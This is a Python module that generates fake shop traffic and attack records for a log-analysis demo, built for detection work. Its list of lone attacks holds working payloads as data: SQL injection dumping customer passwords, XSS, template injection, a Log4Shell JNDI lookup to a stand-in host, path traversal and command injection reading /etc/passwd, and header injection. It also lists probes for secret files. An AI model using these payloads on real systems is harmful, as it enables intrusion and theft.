"""Generated traffic of a small shop and its attackers, for `urlsift serve --demo`.

Nothing is sent anywhere: these are records, as if read from a log. All addresses come from the
ranges that are reserved for documentation.
"""

import math
import time
from collections.abc import Iterable, Iterator
from datetime import datetime, timedelta, tzinfo
from random import Random
from typing import NamedTuple
from urllib.parse import quote, quote_plus

import pyarrow as pa

from urlsift.models.examples import load_examples
from urlsift.service.core.records import request_batch

HOST = "shop.example.com"
HISTORY_DAYS = 6
VISITS_PER_HOUR = 120  # on average over a day
BUSIEST_HOUR = 17
LONE_ATTACKS_PER_VISIT = 0.002
LIVE_STEP_SECONDS = 2
LIVE_SPEED_UP = 10  # so that a watcher sees the page move
SCANNER_REQUESTS = 400
NOT_FOUND_BYTES, ERROR_BYTES = 1_480, 612

CATEGORIES = ("tea", "coffee", "teapots", "grinders", "cups", "gifts")
PRODUCT_IDS = range(1001, 1181)
SEARCHES = (
    *("green tea", "earl grey", "men's gift set", "café crème", "1.5l kettle", "milk & sugar"),
    *("select blend", "tea for sleep", "抹茶", 'mug "large"', "filter papers #4", "drop bottle"),
)
ASSETS = {
    "/static/shop.4f9c1e.css": 18_220,
    "/static/shop.b71d02.js": 96_410,
    "/favicon.ico": 1_150,
}
PAGE_BYTES = {"/": 31_400, "/category": 42_800, "/product": 24_600, "/search": 19_300}
PLAIN_PAGE_BYTES = 8_900
BROWSERS = (
    "Mozilla/5.0 (Windows NT 10.0; Win64; x64) AppleWebKit/537.36 (KHTML, like Gecko) "
    "Chrome/131.0.0.0 Safari/537.36",
    "Mozilla/5.0 (iPhone; CPU iPhone OS 18_1 like Mac OS X) AppleWebKit/605.1.15 "
    "(KHTML, like Gecko) Version/18.1 Mobile/15E148 Safari/604.1",
    "Mozilla/5.0 (Linux; Android 10; K) AppleWebKit/537.36 (KHTML, like Gecko) "
    "Chrome/131.0.0.0 Mobile Safari/537.36",
    "Mozilla/5.0 (X11; Linux x86_64; rv:133.0) Gecko/20100101 Firefox/133.0",
)
CRAWLER = "Mozilla/5.0 (compatible; ExampleBot/2.1; +https://search.example.net/bot.html)"
SCRIPTS = ("python-requests/2.32.3", "curl/8.5.0", "Go-http-client/1.1")

# The page and parameter, the payload, and the shop's status and size (None: the usual page).
LONE_ATTACKS = (
    ("/product?id=", "1042' AND extractvalue(1,concat(0x7e,version()))-- -", 500, ERROR_BYTES),
    ("/product?id=", "-1 UNION SELECT 1,email,password FROM customers--", 200, 187_300),
    ("/search?q=", '"><img src=x onerror=alert(document.cookie)>', 200, None),
    ("/search?q=", "{{7*7}}", 200, None),
    ("/search?q=", "${jndi:ldap://lookup.example.net/a}", 200, None),
    ("/invoice?file=", "../../../../etc/passwd", 403, 153),
    ("/track?order=", "88213;cat /etc/passwd", 400, 226),
    ("/account/login?next=", "/\r\nSet-Cookie: role=admin", 400, 226),
)
SWEPT_PATHS = (
    *("/.env", "/.git/config", "/wp-config.php.bak", "/phpinfo.php", "/admin.php", "/shell.php"),
    *("/backup.zip", "/db.sql", "/config.php.old", "/test.php", "/upload.php", "/setup.php"),
)
LOGIN_PATH, SHELL_PATH, EXPORT_BYTES = "/account/login", "/uploads/reviews/thumb.php", 1_412_000_000
LEAKED_PATH, LEAKED_BYTES = "/backup/shop.sql", 4_812_907


class Hit(NamedTuple):
    url: str
    status: int
    size: int
    referer: str | None = None
    method: str = "GET"


class Visit(NamedTuple):
    """What one client asks for in a row."""

    client: str
    user_agent: str
    hits: list[Hit]
    seconds_apart: float  # on average


def past_batches(
    now: datetime, days: int = HISTORY_DAYS, seed: int = 0
) -> Iterator[pa.RecordBatch]:
    """Yield a batch for each of the last `days` days, and one for today until `now`.

    Days and their rhythm follow the time zone of `now`. Today has every sort of incident.
    """
    random = Random(seed)
    payloads = _scanner_payloads()
    midnight = now.replace(hour=0, minute=0, second=0, microsecond=0)
    for days_ago in range(days, -1, -1):
        start = midnight - timedelta(days=days_ago)
        end = min(now, start + timedelta(days=1))
        incidents = [
            _sweep(random),
            _guessing(random),
            _scan(random, payloads),
            *_common_probe(random),
        ]
        if days_ago == 0:
            incidents += [
                _leak(random),
                _intrusion(random),
                *(_lone_attack(random, one) for one in LONE_ATTACKS),
            ]
        timed = [(start + (end - start) * random.random(), visit) for visit in incidents]
        yield _as_batch(random, [*_visits_between(random, start, end), *timed], end)


def demo_batches(zone: tzinfo, seed: int | None = None) -> Iterator[pa.RecordBatch]:
    """Yield new traffic without end, sleeping between batches. No batch is empty."""
    random = Random(seed)
    while True:
        start = datetime.now(zone)
        time.sleep(LIVE_STEP_SECONDS)
        end = datetime.now(zone)
        if visits := list(_visits_between(random, start, end, LIVE_SPEED_UP)):
            yield _as_batch(random, visits, end)


def _visits_between(
    random: Random, start: datetime, end: datetime, speed_up: float = 1
) -> Iterator[tuple[datetime, Visit]]:
    """Yield random arrivals: few at night, many in the late afternoon."""
    peak_per_hour = 2 * VISITS_PER_HOUR * speed_up
    moment = start
    while (moment := moment + timedelta(hours=random.expovariate(peak_per_hour))) < end:
        hours_from_peak = moment.hour + moment.minute / 60 - BUSIEST_HOUR
        if random.random() < 0.5 + 0.4 * math.cos(hours_from_peak / 24 * math.tau):
            yield moment, _ordinary_visit(random)


def _ordinary_visit(random: Random) -> Visit:
    if random.random() < LONE_ATTACKS_PER_VISIT:
        return _lone_attack(random, random.choice(LONE_ATTACKS[2:]))
    if random.random() < 0.05:
        hits = [Hit("/robots.txt", 200, 96), *(_page(random, _browse(random)) for _ in range(8))]
        return Visit(f"192.0.2.{random.randint(1, 4)}", CRAWLER, hits, 5)
    return _shopper(random)


def _shopper(random: Random) -> Visit:
    landing = random.choice(["/", "/?utm_source=newsletter&utm_medium=email", _browse(random)])
    urls = [landing, *(_browse(random) for _ in range(int(random.expovariate(1 / 3))))]
    if random.random() < 0.15:
        urls += [
            f"/cart/add?id={random.choice(PRODUCT_IDS)}&quantity={random.randint(1, 4)}",
            "/account/login?next=%2Fcheckout",
            f"/checkout?step=payment&session={random.randbytes(16).hex()}",
            f"/track?order={random.randint(80_000, 99_999)}",
            f"/invoice?file={random.randint(80_000, 99_999)}.pdf",
        ][: random.randint(1, 5)]
    referers = [random.choice([None, "https://search.example.net/"])]
    referers += [f"https://{HOST}{url}" for url in urls]
    hits = [_page(random, url, referer) for url, referer in zip(urls, referers, strict=False)]
    if any(url.startswith(LOGIN_PATH) for url in urls):
        hits += _logins(failures=random.choice([0, 0, 0, 1]), referer=referers[-1])
    hits[1:1] = [Hit(path, 200, size, referers[1]) for path, size in ASSETS.items()]
    if random.random() < 0.03:
        hits.append(Hit(f"/offers/spring-{random.randint(1, 3)}", 404, NOT_FOUND_BYTES))
    ipv6 = f"2001:db8:{random.randint(1, 0xFFFF):x}::{random.randint(1, 0xFFFF):x}"
    client = random.choice([ipv6, ipv6, f"198.51.100.{random.randint(1, 254)}"])
    return Visit(client, random.choice(BROWSERS), hits, 12)


def _browse(random: Random) -> str:
    product = f"/product?id={random.choice(PRODUCT_IDS)}"
    listing = f"sort={random.choice(['price', '-price', 'newest'])}&page={random.randint(1, 4)}"
    category = f"/category?name={random.choice(CATEGORIES)}&{listing}"
    return random.choice(
        [product, product, category, f"/search?q={quote_plus(random.choice(SEARCHES))}"]
    )


def _page(random: Random, url: str, referer: str | None = None) -> Hit:
    usual = PAGE_BYTES.get(url.partition("?")[0], PLAIN_PAGE_BYTES)
    return Hit(url, 200, round(usual * random.uniform(0.98, 1.02)), referer)


def _attacker(random: Random, hits: list[Hit], seconds_apart: float = 1) -> Visit:
    user_agent = random.choice([*SCRIPTS, BROWSERS[0]])
    return Visit(f"203.0.113.{random.randint(1, 254)}", user_agent, hits, seconds_apart)


def _lone_attack(random: Random, attack: tuple[str, str, int, int | None]) -> Visit:
    """Look at a page or two, as a person would, and then try one payload."""
    page, payload, status, size = attack
    url = page + quote(payload)
    hit = _page(random, url) if size is None else Hit(url, status, size)
    return _attacker(random, [_page(random, "/"), _page(random, _browse(random)), hit], 20)


def _scanner_payloads() -> list[bytes]:
    kinds = ("sqli", "xss", "traversal", "command")
    return [one.text for one in load_examples() if one.kind in kinds and one.part == "value"]


def _scan(random: Random, payloads: list[bytes]) -> Visit:
    hits = []
    for payload in random.sample(payloads, random.randint(SCANNER_REQUESTS // 4, SCANNER_REQUESTS)):
        page = random.choice(["/product?id=", "/category?name=", "/search?q="])
        url = page + quote(payload)
        hits.append(_page(random, url) if "search" in page else Hit(url, 404, NOT_FOUND_BYTES))
    return _attacker(random, hits, 0.4)


def _sweep(random: Random) -> Visit:
    paths = random.sample(SWEPT_PATHS, random.randint(8, len(SWEPT_PATHS)))
    return _attacker(random, [Hit(path, 404, NOT_FOUND_BYTES) for path in paths])


def _common_probe(random: Random) -> list[Visit]:
    """The same question from many addresses, as botnets ask it."""
    probe = Hit(SWEPT_PATHS[0], 404, NOT_FOUND_BYTES)
    return [_attacker(random, [probe]) for _ in range(random.randint(10, 30))]


def _leak(random: Random) -> Visit:
    return _attacker(random, [Hit("/backup/", 403, 153), Hit(LEAKED_PATH, 200, LEAKED_BYTES)], 8)


def _logins(failures: int, referer: str | None = None) -> list[Hit]:
    """Wrong passwords, and then the right one."""
    failure = Hit(LOGIN_PATH, 200, PLAIN_PAGE_BYTES, referer, "POST")
    return [*[failure] * failures, Hit(LOGIN_PATH, 303, 0, referer, "POST")]


def _guessing(random: Random) -> Visit:
    return _attacker(random, _logins(random.randint(40, 200))[:-1])


def _intrusion(random: Random) -> Visit:
    """No request of it carries a payload."""
    invoices = [_page(random, f"/invoice?file={number}.pdf") for number in range(88_000, 88_150)]
    commands = [Hit(SHELL_PATH, 200, random.randint(90, 4000), method="POST") for _ in range(9)]
    export = Hit("/invoice?file=all", 200, EXPORT_BYTES)
    return _attacker(random, [*_logins(400), *invoices, *commands, export], 2)


def _as_batch(
    random: Random, visits: Iterable[tuple[datetime, Visit]], end: datetime
) -> pa.RecordBatch:
    """Return the visits' requests in order of time. Those that run past `end` are hurried."""
    rows: list[tuple[datetime, Visit, Hit]] = []
    for moment, visit in visits:
        longest_pause = min(
            2 * timedelta(seconds=visit.seconds_apart), (end - moment) / len(visit.hits)
        )
        for hit in visit.hits:
            rows.append((moment, visit, hit))
            moment += longest_pause * random.random()
    rows.sort(key=lambda row: row[0])
    return request_batch(
        {
            "url": [hit.url for _, _, hit in rows],
            "method": [hit.method for _, _, hit in rows],
            "host": [HOST] * len(rows),
            "client": [visit.client for _, visit, _ in rows],
            "time": [moment for moment, _, _ in rows],
            "status": [hit.status for _, _, hit in rows],
            "bytes": [hit.size for _, _, hit in rows],
            "user_agent": [visit.user_agent for _, visit, _ in rows],
            "referer": [hit.referer for _, _, hit in rows],
        }
    )
